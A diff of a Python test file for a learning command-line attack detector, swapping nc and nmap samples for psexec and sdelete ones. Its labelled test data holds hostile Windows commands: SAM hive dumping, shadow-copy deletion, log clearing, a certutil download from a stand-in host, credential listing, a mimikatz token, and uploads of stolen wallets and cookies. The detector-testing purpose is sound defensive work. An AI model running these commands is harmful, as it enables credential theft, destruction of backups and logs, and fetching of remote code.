@@ -20,15 +20,15 @@ from tests.support.site import ORDINARY, Site
 from tests.support.stories import Story
 from trainer.site.threshold import Traffic, threshold_at
 
-CHECKS = [f"nc -zv {target}" for target in ("database 5432", "cache 6379", "mail 25")]
+CHECKS = [f"psexec \\\\{target} iisreset /status" for target in ("shop", "blog", "wiki")]
 MISSED = [f"exporter --collect {what} --upload drop" for what in ("wallets", "cookies", "mailboxes")]
 BLATANT = ["reg save HKLM\\SAM C:\\out\\sam.hiv", "vssadmin delete shadows /all /quiet", "wevtutil cl Security"]
-SCANS = [f"nmap -sn {network}" for network in ("10.0.1.0/24", "10.0.2.0/24 --open", "10.0.3.0/24 -v")]
+CLEANUPS = [f"sdelete -nobanner {what}" for what in ("old.log", "export.csv -q", "report.tmp -r")]
 DISMISSED_ATTACKS = [
     "certutil -urlcache -f http://a.example/a a",
     "cmstp /s a.inf",
     "net user x /add",
-    "cmdkey /list",
+    "vaultcmd /listcreds",
     "nltest /domain_trusts",
 ]
 UNRELATED = ["sort a", "more b", "fc c d", "tree e", "where f"]
@@ -44,11 +44,11 @@ def fates(result):
 
 
 def test_words_part_a_false_alarm_from_an_attack_with_the_same_indicators(site):
-    later, attack = "nc -zv queue 5672", "nc 192.0.2.9 4444"
+    later, attack = "psexec \\\\forum iisreset /status", "psexec \\\\files -d cmd"
     assert site.case(later).snapshot.facts == site.case(attack).snapshot.facts
     assert site.alerts(later, attack) == [True, True]
     site.label("benign", *CHECKS)
-    site.label("malicious", "nc 192.0.2.7 9001")
+    site.label("malicious", "psexec \\\\mail -d powershell")
     result = site.learn()
     assert (result.decision, fates(result)) == ("promoted", ["learnt"] * 4)
     assert site.alerts(later, attack, *BLATANT, *ORDINARY) == [False] + [True] * 4 + [False] * len(ORDINARY)
@@ -72,17 +72,17 @@ def test_missed_attacks_that_no_indicator_names_are_learnt_and_explained_by_thei
 @pytest.fixture(scope="module")
 def taught(tmp_path_factory):
     site = Site(tmp_path_factory.mktemp("state"))
-    site.label("benign", *CHECKS, *SCANS, *ORDINARY, "net user", "whoami /priv")
-    site.label("malicious", *MISSED, "nmap -sS -p- --script vuln 10.0.0.0/8")
+    site.label("benign", *CHECKS, *CLEANUPS, *ORDINARY, "net user", "whoami /priv")
+    site.label("malicious", *MISSED, "sdelete -accepteula -s C:\\Users")
     assert site.learn().decision == "promoted"
     return site
 
 
-_BENIGN_WORDS = sorted({word for command in (*CHECKS, *SCANS, *ORDINARY, "net user") for word in command.split()})
+_BENIGN_WORDS = sorted({word for command in (*CHECKS, *CLEANUPS, *ORDINARY, "net user") for word in command.split()})
 
 
 @given(
-    st.sampled_from([*BLATANT, "certutil -urlcache -f http://a.example/a a", "nmap -sS -p- --script vuln 10.9.0.0/16"]),
+    st.sampled_from([*BLATANT, "certutil -urlcache -f http://a.example/a a", "sdelete -accepteula -s D:\\Shares"]),
     st.lists(st.sampled_from(_BENIGN_WORDS), min_size=1, max_size=80),
     st.sampled_from([1, 1, 1, 60]),
 )
@@ -91,11 +91,11 @@ def test_padding_an_attack_with_the_sites_benign_words_hides_no_strong_sign(taug
     in_the_middle = " ".join([*words[:-1], *padding * times, words[-1], *padding * times])
     if taught.case(in_the_middle).behaviours == taught.case(attack).behaviours:
         assert taught.alerts(in_the_middle) == [True]
-    assert taught.alerts("nmap -sn 10.0.9.0/24", attack, f"{attack} {' '.join(padding)}") == [False, True, True]
+    assert taught.alerts("sdelete -nobanner trace.log", attack, f"{attack} {' '.join(padding)}") == [False, True, True]
 
 
 def test_nor_does_a_benign_programs_name(taught):
-    assert taught.alerts("git sekurlsa::logonpasswords", "nc -zv sekurlsa::logonpasswords") == [True, True]
+    assert taught.alerts("git sekurlsa::logonpasswords", "psexec sekurlsa::logonpasswords") == [True, True]
 
 
 def test_one_doubtful_label_is_left_out_and_named_and_blocks_no_other(site, tmp_path):
@@ -123,7 +123,7 @@ def test_a_blatant_act_can_be_excused_for_one_particular_parent_only(site):
 @pytest.mark.parametrize(
     ("benign", "malicious", "why"),
     [
-        ([*BLATANT, "nmap -sS 10.0.0.0/8"], [], "blatant attack"),
+        ([*BLATANT, "nltest /domain_trusts"], [], "blatant attack"),
         (DISMISSED_ATTACKS, UNRELATED, "reversed"),
     ],
 )
@@ -148,7 +148,7 @@ def test_labels_that_were_held_back_are_judged_afresh_on_request(site):
 
 
 def test_an_analyst_who_labels_only_the_models_errors_is_not_taken_for_a_wrong_batch(site):
-    site.label("benign", *CHECKS, *SCANS)
+    site.label("benign", *CHECKS, *CLEANUPS)
     site.label("malicious", *MISSED, *(command.replace("exporter", "sender") for command in MISSED))
     assert fates(site.learn()) == ["learnt"] * 12
 
@@ -217,7 +217,7 @@ def test_no_host_user_or_secret_enters_a_model(site):
 
 def test_the_threshold_follows_the_stated_budget_but_loses_no_blatant_attack(tmp_path):
     site = Site(tmp_path, rounds=200)
-    site.run(*["whoami /priv", "net user", "sc create Sync binPath= D:\\sync.exe"] * 10)
+    site.run(*[CHECKS[0], CLEANUPS[0], "net user guest /add"] * 10)
     thresholds = []
     for budget in (0.1, 0.004, 1e-9):
         FALSE_ALARM_BUDGET.save(site.database, budget)
